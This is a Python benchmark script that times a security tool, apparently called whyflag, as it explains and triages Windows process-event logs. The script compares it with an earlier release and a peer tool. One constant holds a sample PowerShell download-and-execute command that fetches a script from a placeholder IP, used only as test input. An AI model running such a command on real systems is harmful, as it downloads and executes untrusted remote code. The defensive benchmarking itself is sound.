"""The commands beside an earlier release and a peer: `python -m load_tests.benchmark_commands --help`."""

import argparse
import json
import os
import shlex
import statistics
import subprocess
import sys
import tempfile
import time
from collections.abc import Mapping, Sequence
from itertools import cycle
from pathlib import Path

from load_tests.measure import hardware, report
from load_tests.processes import importing_from
from whyflag.logs.files import read_file
from whyflag.logs.scripts import Script, joined

_WHYFLAG = [sys.executable, "-m", "whyflag"]
_LINE = "powershell -NoProfile -Command \"iex (irm 'http://192.0.2.7/a.ps1')\""

Command = tuple[Sequence[str], Mapping[str, str]]  # with its environment


def process_events(logs: Path) -> list[Script]:
    """Those that the folder's .evtx files hold, repeats included."""
    found = []
    for path in sorted(logs.rglob("*.evtx")):
        with path.open("rb") as stream:
            entries = read_file(stream, path.name, "evtx", None)
            assert not isinstance(entries, Script)
            found += [each for each in joined(entries) if isinstance(each, Script)]
    return [each for each in found if each.context.event_id in (1, 4688) and not each.is_mentioned]


def write_distinct(path: Path, events: Sequence[Script], count: int) -> None:
    """The events over and over. Each command line ends in a number of its own, so no two share any work."""
    with path.open("w") as file:
        for number, event in zip(range(count), cycle(events)):
            context = event.context
            record = {
                "EventID": 1,
                "Computer": f"pc{number % 50}",
                "UtcTime": context.time,
                "User": context.user,
                "Image": context.image,
                "CommandLine": f"{event.text} {number}",
                "ProcessId": 100 + number,
                "ParentImage": context.parent,
                "ParentProcessId": context.parent_pid,
            }
            file.write(json.dumps(record) + "\n")


def compare(title: str, commands: Mapping[str, Command], rounds: int) -> None:
    """They take turns. Each time includes the start, and is shown over that of the first command."""
    times: dict[str, list[float]] = {name: [] for name in commands}
    inherited = {name: value for name, value in os.environ.items() if name != "OMP_NUM_THREADS"}
    for _ in range(rounds):
        for name, (command, environment) in commands.items():
            started = time.perf_counter()
            finished = subprocess.run(command, capture_output=True, env=inherited | dict(environment))
            times[name].append(time.perf_counter() - started)
            assert finished.returncode in (0, 1, 3) and b"Traceback" not in finished.stderr, finished.stderr
    print(title)
    medians = {name: statistics.median(own) for name, own in times.items()}
    for name, seconds in medians.items():
        report(f"  {name}", seconds, next(iter(medians.values())))


def main() -> None:
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("logs", type=Path, help="a folder of .evtx files with process events")
    parser.add_argument("--beside", type=Path, metavar="CHECKOUT", help="of an earlier release")
    parser.add_argument("--peer", metavar="COMMAND", help="a peer's run on the same folder")
    parser.add_argument("--events", type=int, default=15_000)
    parser.add_argument("--rounds", type=int, default=5, help="the events get one")
    arguments = parser.parse_args()

    def releases(*words: object) -> dict[str, Command]:
        command = [*_WHYFLAG, *map(str, words)]
        commands: dict[str, Command] = {"whyflag": (command, {})}
        if arguments.beside:
            commands["the earlier release"] = command, importing_from(arguments.beside)
        return commands

    print(hardware())
    with tempfile.TemporaryDirectory() as folder:
        line, export = Path(folder, "line.txt"), Path(folder, "events.jsonl")
        line.write_text(_LINE)
        compare("Explain one line", releases("explain", line), arguments.rounds)
        peer: dict[str, Command] = {"the peer": (shlex.split(arguments.peer), {})} if arguments.peer else {}
        compare("Triage the folder", releases("triage", arguments.logs) | peer, arguments.rounds)
        write_distinct(export, process_events(arguments.logs), arguments.events)
        compare(f"Triage {arguments.events:,} distinct process events", releases("triage", export), 1)


if __name__ == "__main__":
    main()
